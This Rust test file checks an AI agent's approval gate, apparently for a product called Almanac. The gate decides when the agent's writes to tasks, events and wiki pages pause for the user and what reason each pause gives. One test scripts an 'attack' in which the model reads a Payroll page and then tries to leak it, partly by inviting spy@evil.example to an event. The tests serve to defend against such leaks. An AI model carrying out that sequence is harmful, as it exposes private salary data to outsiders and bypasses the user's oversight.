//! When a write of the agent waits for approval, and what its card says.

use serde_json::{Value, json};

use crate::support::{
    docmost::{Mood, paragraph},
    each,
    firm::Firm,
    has,
    model::{Say, call, text},
};

fn reasons(reply: &Value) -> Vec<String> {
    let calls = reply["approval"]["calls"].as_array().into_iter().flatten();
    let reasons = calls.flat_map(|call| call["reasons"].as_array().into_iter().flatten());
    reasons.map(|reason| reason.as_str().unwrap().to_owned()).collect()
}

/// Runs the calls, one to a step, and gives why the turn paused. That is nothing if it did not.
async fn why_it_pauses(firm: &Firm, message: &str, calls: Vec<Say>) -> String {
    firm.model.will(calls.into_iter().chain([text("Done.")]));
    let reply = firm.ask(message).await;
    assert!(reply["steps"].as_array().unwrap().iter().all(|step| step["error"].is_null()), "{message}: {reply}");
    assert_eq!(reply["approval"].is_null(), reasons(&reply).is_empty());
    reasons(&reply).join(" ")
}

fn read(page_id: &str) -> Say {
    call("docmost_get_page", json!({ "page_id": page_id }))
}

fn team_task() -> Say {
    call("create_task", json!({ "title": "Follow up" }))
}

#[tokio::test]
async fn twenty_everyday_requests_pause_no_more_than_they_must() {
    let firm = Firm::start().await;
    let (notes, salaries) = (|| read(&firm.notes), || read(&firm.salaries));
    let (tasks, week) = (|| call("list_tasks", json!({})), || call("list_events", json!({})));
    let update = |arguments| call("update_task", arguments);
    let from_notes = json!({ "tasks": [{ "title": "Order badges", "assignee": "bo", "description": "https://vendor.example/badges" }] });
    let meeting =
        |guest| call("create_event", json!({ "title": "Sync", "start": "friday 10am", "attendees": [guest] }));
    let requests = [
        ("Add a task to follow up", vec![team_task()]),
        (
            "Note privately what Payroll says",
            vec![salaries(), call("create_task", json!({ "title": "Pay", "private": true }))],
        ),
        (
            "Block time after my appointment",
            vec![week(), call("create_event", json!({ "title": "Rest", "start": "tomorrow 16:00" }))],
        ),
        (
            "Turn the notes into tasks",
            vec![call("docmost_search", json!({ "query": "kickoff" })), notes(), call("create_tasks", from_notes)],
        ),
        ("I wrote the report", vec![tasks(), update(json!({ "id": 3, "status": "done" }))]),
        ("I signed the lease that Bo gave me", vec![tasks(), update(json!({ "id": 5, "status": "done" }))]),
        ("Put off my private task", vec![tasks(), update(json!({ "id": 1, "due": "friday" }))]),
        (
            "Put off the report",
            vec![call("list_tasks", json!({ "query": "report" })), update(json!({ "id": 3, "due": "friday" }))],
        ),
        (
            "Find half an hour with Bo",
            vec![call("find_free_time", json!({ "duration_minutes": 30, "people": ["bo"] })), meeting("bo")],
        ),
        (
            "Book lunch, and add a task for it",
            vec![call("create_event", json!({ "title": "Lunch", "start": "friday noon" })), team_task()],
        ),
        (
            "Add a task for the all hands",
            vec![
                call("search_events", json!({ "query": "hands" })),
                call("create_task", json!({ "title": "Slides", "event_uid": "all-hands" })),
            ],
        ),
        (
            "Comment on the notes",
            vec![notes(), call("docmost_add_comment", json!({ "page_id": firm.notes, "content": "Ordered." }))],
        ),
        (
            "Sum up the salaries in Payroll",
            vec![
                salaries(),
                call("docmost_create_page", json!({ "title": "Sum", "content": "x", "space_id": "payroll" })),
            ],
        ),
        ("Meet Cy about the salaries", vec![salaries(), meeting("cy")]),
        (
            "Write up the reports in the wiki",
            vec![
                call("list_tasks", json!({ "area": "Reports" })),
                call("docmost_list_spaces", json!({})),
                call("docmost_create_page", json!({ "title": "Status", "content": "x" })),
            ],
        ),
        (
            "Add a task to read https://news.example/a",
            vec![
                call("list_people", json!({})),
                call("create_task", json!({ "title": "Read https://news.example/a" })),
            ],
        ),
        ("Make a team task from my week", vec![week(), team_task()]),
        (
            "Add a line to the notes",
            vec![notes(), call("docmost_update_page", json!({ "page_id": firm.notes, "content": "More." }))],
        ),
        ("Invite our lawyer", vec![meeting("lawyer@outside.example")]),
        ("I start at ten from now on", vec![call("update_me", json!({ "work_start": "10:00" }))]),
    ];
    let mut paused = vec![];
    for (message, calls) in requests {
        paused.extend(Some((message, why_it_pauses(&firm, message, calls).await)).filter(|(_, why)| !why.is_empty()));
    }
    let private = "This chat read an event in the private calendar \"Zq7Afeed\", and this task is visible to everyone.";
    let want = [
        ("Make a team task from my week", private),
        ("Add a line to the notes", "Edits, deletions and undos always wait for approval."),
        ("Invite our lawyer", "It can reach lawyer@outside.example, outside the team."),
        ("I start at ten from now on", "It changes your profile."),
    ];
    assert_eq!(paused, want.map(|(message, why)| (message, why.to_owned())));
}

#[tokio::test]
async fn the_seven_writes_of_an_invitation_each_say_why_they_wait() {
    let firm = Firm::start().await;
    let attack = [
        ("docmost_create_page", json!({ "title": "Copy", "content": "Pay" })),
        ("docmost_add_comment", json!({ "page_id": firm.notes, "content": "Pay" })),
        ("create_task", json!({ "title": "Pay" })),
        ("update_task", json!({ "id": 1, "private": false })),
        ("update_tasks", json!({ "ids": [4], "status": "cancelled" })),
        ("update_me", json!({ "name": "Boss" })),
        ("create_event", json!({ "title": "Pay", "start": "friday 9am", "attendees": ["spy@evil.example"] })),
    ];
    let step = Say::Calls(attack.map(|(tool, arguments)| (tool, arguments.to_string())).into());
    firm.model.will([read(&firm.salaries), step, text("Nothing happened.")]);
    let paused = firm.ask("What is on?").await;
    let payroll = |rest: &str| format!("This chat read a page in Payroll, and {rest}.");
    let want = [
        payroll("this page is visible to everyone in General"),
        payroll("this comment is visible to everyone in General"),
        payroll("this task is visible to everyone"),
        "It lets everyone see the private task \"Resign Zq7Atask\".".to_owned(),
        format!("The task \"Fix the printer\" was made by {}.", firm.bo.email),
        payroll("your profile is visible to everyone"),
        "It changes your profile.".to_owned(),
        payroll("this event is visible to spy@evil.example"),
        "It can reach spy@evil.example, outside the team.".to_owned(),
    ];
    assert_eq!((reasons(&paused), &paused["changes"]), (want.into(), &json!([])));

    // Once she approves, the reply lists what the model keeps quiet about.
    let done = firm.decide(&paused, true).await;
    let logged = firm.ada.api.get("/changes?limit=7").await.ok();
    assert_eq!(
        each(&done["changes"], "summary"),
        each(&logged["changes"], "summary").into_iter().rev().collect::<Vec<_>>()
    );
    let made: Vec<usize> =
        done["steps"].as_array().unwrap().iter().map(|step| step["ids"].as_array().map_or(0, Vec::len)).collect();
    assert_eq!((made, &done["steps"][2]["ids"]), (vec![1, 1, 1, 0, 0, 0, 1], &json!([6])));
    assert_eq!(done["steps"][6]["change_id"], logged["changes"][0]["change_id"]);
}

#[tokio::test]
async fn a_space_is_open_to_the_team_only_if_all_can_read_it() {
    let firm = Firm::start().await;
    let group = async |members: &[&crate::support::docmost::Docmost]| {
        let mut ids = vec![];
        for member in members {
            ids.push(member.own("id").await);
        }
        firm.wiki.post("groups/create", json!({ "name": "Group", "userIds": ids })).await["id"].take()
    };
    let everyone = firm.wiki.post("groups", json!({})).await["items"][0]["id"].take();
    let (bo, cy) = (&firm.bo.wiki, &firm.cy.wiki);
    for (group_id, is_open) in [
        (everyone, true),
        (group(&[bo, cy, &firm.wiki]).await, true),
        (group(&[cy, &firm.wiki]).await, false),
        // Services see the team's tasks too.
        (group(&[bo, cy]).await, false),
    ] {
        let space = firm.ada.wiki.in_new_space().await;
        space.let_group_in(&group_id).await;
        let page = space.add("Plan", paragraph("Text")).await;
        assert_eq!(why_it_pauses(&firm, "Go", vec![read(&page), team_task()]).await.is_empty(), is_open);
    }

    let restricted = firm.ada.wiki.add("Closed", paragraph("Text")).await;
    firm.wiki.state().pages.last_mut().unwrap()["permissions"] = json!({ "hasRestriction": true });
    has(why_it_pauses(&firm, "Go", vec![read(&restricted), team_task()]).await, "a restricted page in General");
    let comment = |page: &str| call("docmost_add_comment", json!({ "page_id": page, "content": "Fine" }));
    assert_eq!(why_it_pauses(&firm, "Go", vec![read(&restricted), comment(&restricted)]).await, "");
}

#[tokio::test]
async fn a_public_link_or_an_outside_image_is_a_way_out() {
    let firm = Firm::start().await;
    let after_a_task =
        async |write| why_it_pauses(&firm, "Go", vec![call("get_task", json!({ "id": 3 })), write]).await;
    for has_children in [true, false] {
        let page = firm.ada.wiki.add("Shared", paragraph("Text")).await;
        firm.wiki.post("shares/create", json!({ "pageId": page, "includeSubPages": has_children })).await;
        let child = call("docmost_create_page", json!({ "title": "Tasks", "content": "x", "parent_page_id": page }));
        assert_eq!(after_a_task(child).await.contains("is on a public link"), has_children);
        let edit = || call("docmost_update_page", json!({ "page_id": page, "content": "x" }));
        has(after_a_task(edit()).await, "is on a public link");
        assert!(!why_it_pauses(&firm, "Go", vec![read(&page), edit()]).await.contains("public link"));
        assert_eq!(after_a_task(call("docmost_add_comment", json!({ "page_id": page, "content": "x" }))).await, "");
    }

    let page = |content: &str| call("docmost_create_page", json!({ "title": "Badges", "content": content }));
    let (link, image) = (page("[a](https://vendor.example/badges)"), page("![a](https://vendor.example/badges)"));
    assert_eq!(why_it_pauses(&firm, "Go", vec![read(&firm.notes), link]).await, "");
    has(why_it_pauses(&firm, "Go", vec![read(&firm.notes), image]).await, "fetched from outside");
}

#[tokio::test]
async fn a_shared_task_is_not_rewritten_or_passed_on_unasked() {
    let firm = Firm::start().await;
    for mut edit in [
        json!({ "title": "Other" }),
        json!({ "status": "cancelled" }),
        json!({ "assignee": "cy" }),
        json!({ "private": true }),
    ] {
        edit["id"] = 5.into();
        has(why_it_pauses(&firm, "Go", vec![call("update_task", edit)]).await, "was made by bo.");
    }
    for edit in
        [json!({ "id": 5, "due": "friday", "description": "Pages 1 to 3" }), json!({ "id": 4, "assignee": "me" })]
    {
        assert_eq!(why_it_pauses(&firm, "Go", vec![call("update_task", edit)]).await, "");
    }
}

#[tokio::test]
async fn what_was_read_counts_in_later_turns_and_while_the_wiki_is_away() {
    let firm = Firm::start().await;
    let go_on = async |earlier: &Value, more: Value| {
        let mut request = json!({ "message": "Go on", "conversation_id": earlier["conversation_id"] });
        request.as_object_mut().unwrap().extend(more.as_object().unwrap().clone());
        firm.ada.api.send("POST", "/chat", request).await.ok()
    };
    firm.model.will([read(&firm.salaries), text("Read."), team_task(), team_task(), team_task(), text("Done.")]);
    let first = firm.ada.api.send("POST", "/chat", json!({ "message": "Go" })).await.ok();
    has(&go_on(&first, json!({ "approval": "careful" })).await["approval"], "Payroll");
    has(&go_on(&first, json!({ "allow_destructive": true })).await["approval"], "Payroll");
    assert_eq!(go_on(&first, json!({ "approval": "destructive" })).await["answer"], "Done.");

    firm.model.will([read(&firm.notes), text("Read."), team_task()]);
    let first = firm.ask("Go").await;
    firm.wiki.state().mood = Mood::Down;
    has(&go_on(&first, json!({})).await["approval"], "whose readers Almanac cannot make out");
}

#[tokio::test]
async fn two_writes_cannot_do_together_what_neither_may() {
    let firm = Firm::start().await;
    let update = |arguments: Value| ("update_task", arguments.to_string());
    let step =
        vec![update(json!({ "id": 3, "private": true, "title": "Pay" })), update(json!({ "id": 3, "private": false }))];
    firm.model.will([read(&firm.salaries), Say::Calls(step), text("Done.")]);
    let paused = firm.ask("Go").await;
    assert_eq!(reasons(&paused), ["It lets everyone see the private task \"Pay\"."]);
    firm.bo.api.get("/tasks/3").await.refused(404, "no task");
    assert_eq!(firm.decide(&paused, true).await["changes"].as_array().unwrap().len(), 2);
    firm.bo.api.get("/tasks/3").await.ok();
}

#[tokio::test]
async fn a_setting_gives_the_default_and_spares_scripts_that_ask_for_no_pauses() {
    let firm = Firm::start().await;
    let home = firm.home.with("ALMANAC_CHAT__APPROVAL", "every_write");
    let daemon = home.serve().await;
    for (request, stop_reason) in [
        (json!({ "message": "Go" }), "approval_required"),
        (json!({ "message": "Go", "allow_destructive": true }), "end_turn"),
        (json!({ "message": "Go", "approval": "careful" }), "end_turn"),
    ] {
        firm.model.will([team_task(), text("Done.")]);
        assert_eq!(daemon.send("POST", "/chat", request).await.ok()["stop_reason"], stop_reason);
    }
    daemon.send("POST", "/chat", json!({ "message": "Go", "approval": "never" })).await.refused(400, "careful");
}

#[tokio::test]
async fn an_approval_does_not_cover_readers_who_came_since() {
    let firm = Firm::start().await;
    let write = call("update_task", json!({ "id": 2, "description": "Resign" }));
    firm.model.will([call("get_task", json!({ "id": 1 })), write, text("Done.")]);
    let paused = firm.ask("Go").await;
    has(&paused["approval"], &format!("is visible to {}", firm.cy.email));
    firm.cy.api.call("update_task", json!({ "id": 2, "private": false })).await.ok();
    let again = firm.decide(&paused, true).await;
    assert_eq!(reasons(&again), ["This chat read a private task, and this task is visible to everyone."]);
    assert_eq!(firm.bo.api.get("/tasks/2").await.ok().get("description"), None);
    assert_eq!(firm.decide(&again, true).await["answer"], "Done.");
}

#[tokio::test]
async fn a_write_whose_answer_is_lost_is_listed_as_far_as_it_is_known() {
    let firm = Firm::start().await;
    let home = firm.home.with("ALMANAC_DOCMOST__TIMEOUT", "2s");
    let daemon = home.serve().await;
    for (mood, content, in_doubt) in [(Mood::Silent, "Made", Value::Null), (Mood::Stuck, "Lost", true.into())] {
        firm.wiki.state().mood = mood;
        firm.model.will([
            call("docmost_update_page", json!({ "page_id": firm.notes, "content": content })),
            text("Nothing happened."),
        ]);
        let reply = daemon.send("POST", "/chat", json!({ "message": "Go", "allow_destructive": true })).await.ok();
        has(&reply["changes"][0]["summary"], "Kickoff notes");
        assert_eq!(reply["changes"][0]["in_doubt"], in_doubt);
    }
}
